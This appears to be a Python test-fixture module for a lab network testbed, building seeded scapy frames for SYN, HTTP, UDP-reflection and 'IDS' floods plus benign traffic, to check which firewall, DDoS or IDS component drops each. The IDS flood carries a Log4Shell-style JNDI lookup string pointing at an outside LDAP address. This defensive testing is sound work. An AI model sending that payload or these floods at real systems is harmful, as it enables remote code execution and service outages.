"""The floods, each drawn from a seed, and each dropped by one of the lab's members and passed by the others."""

from collections.abc import Callable, Iterable, Sequence
from dataclasses import dataclass
from functools import cache
from random import Random

from scapy.layers.inet import IP, TCP, UDP
from scapy.layers.inet6 import IPv6
from scapy.layers.l2 import Ether
from scapy.packet import Packet

from testbed.addresses import ATTACKERS, CLIENT_MAC, SERVER, SERVER_MAC, USERS

FRAMES = 256


@dataclass(frozen=True)
class Flood:
    title: str
    dropped_by: str
    sources: int
    ports: Sequence[int]
    """One is picked for each run."""
    transport: Callable[[Random, int], Packet]

    def frames(self, seed: int, versions: Sequence[int] = (4, 6)) -> list[bytes]:
        random = Random(f"{self.title} {seed}")
        port = random.choice(self.ports)
        drawn = (versions[number % len(versions)] for number in range(self.sources))
        sources = [(version, str(ATTACKERS[version][random.randrange(1, 30_000)])) for version in drawn]
        return [to_server(*sources[n % len(sources)], self.transport(random, port)) for n in range(FRAMES)]


def to_server(version: int, source: str, transport: Packet) -> bytes:
    ip = (IP if version == 4 else IPv6)(src=source, dst=SERVER[version])
    return bytes(Ether(src=CLIENT_MAC, dst=SERVER_MAC) / ip / transport)


def _ephemeral(random: Random) -> int:
    return random.randrange(32768, 61000)


def _syn(random: Random, port: int) -> Packet:
    return TCP(sport=_ephemeral(random), dport=port, flags="S", seq=random.getrandbits(32))


def _reflection(random: Random, port: int) -> Packet:
    return UDP(sport=port, dport=_ephemeral(random)) / (b"HTTP/1.1 200 OK\r\nST: upnp:rootdevice\r\n" + bytes(160))


def _exploit(random: Random, port: int) -> Packet:
    return UDP(sport=_ephemeral(random), dport=port) / b"user=${jndi:ldap://198.19.0.1/a}"


FLOODS = {
    # Bots that call an HTTP port which the firewall closes never get past their SYN.
    "http": Flood("HTTP flood", "firewall", FRAMES, (8000, 8008, 8080, 8888), _syn),
    "syn": Flood("SYN flood", "ddos", 8, (80,), _syn),
    "ids": Flood("IDS flood", "ids", FRAMES, range(33000, 60000), _exploit),
    "reflection": Flood("UDP reflection", "ddos", FRAMES, (19, 389, 1900, 11211), _reflection),
}

# SYNs to port 80 from the users' own addresses. Each member drops one kind, by something that no switch can match.
_DISGUISES: dict[str, dict[str, object]] = {
    "ddos": {"window": 0},
    "firewall": {"options": [("MSS", 48)]},
    "ids": {"window": 55808},
}


def disguised(dropped_by: str, seed: int) -> list[bytes]:
    random = Random(f"{dropped_by} {seed}")
    return [
        to_server(
            version, random.choice(USERS[version]), TCP(sport=_ephemeral(random), dport=80, **_DISGUISES[dropped_by])
        )
        for version in (4, 6) * (FRAMES // 2)
    ]


@cache
def datagrams(seed: int) -> list[bytes]:
    """Benign traffic in bulk: every member passes it."""
    random = Random(seed)
    return [
        to_server(version, user, UDP(sport=_ephemeral(random), dport=443) / bytes(200))
        for version in USERS
        for user in USERS[version]
    ]


def mixed(floods: Iterable[Sequence[bytes]], seed: int) -> list[bytes]:
    """Equal parts of each, shuffled, so that no rhythm in the flood falls into step with one in the network."""
    frames = [frame for flood in floods for frame in flood]
    Random(seed).shuffle(frames)
    return frames
